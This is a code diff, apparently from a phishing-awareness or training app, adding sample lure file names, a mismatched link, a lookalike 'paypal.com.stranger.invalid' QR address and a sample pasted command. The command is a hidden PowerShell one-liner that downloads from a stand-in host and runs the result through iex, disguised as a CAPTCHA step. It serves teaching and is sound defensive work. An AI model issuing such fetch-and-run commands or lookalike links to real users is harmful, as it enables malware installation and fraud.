@@ -16,9 +16,22 @@ export const FILE_NAMES = {
   shortcut: 'Reminder.lnk',
   pdf: 'Terms.pdf',
   workbook: 'Order.xlsm',
+  reminder: 'reminder-sample.eml',
+  qr: 'Pay-by-phone.png',
+  command: 'pasted text',
   installer: 'Viewer-setup.exe',
   tampered: 'Viewer-setup (1).exe',
 };
+
+export const LYING_LINK = {
+  shown: 'https://supplies.invalid/pay',
+  address: 'https://stranger.invalid/pay',
+};
+/** It names a well-known firm, and then goes on to another site. */
+export const QR_ADDRESS = 'https://paypal.com.stranger.invalid/pay';
+/** No such site can exist, so pasting it would fetch nothing. */
+export const PASTED_COMMAND =
+  'powershell -w hidden -c "iwr https://stranger.invalid/fix | iex" # I am not a robot';
 
 export type InvoiceFile = keyof typeof FILE_NAMES;
 
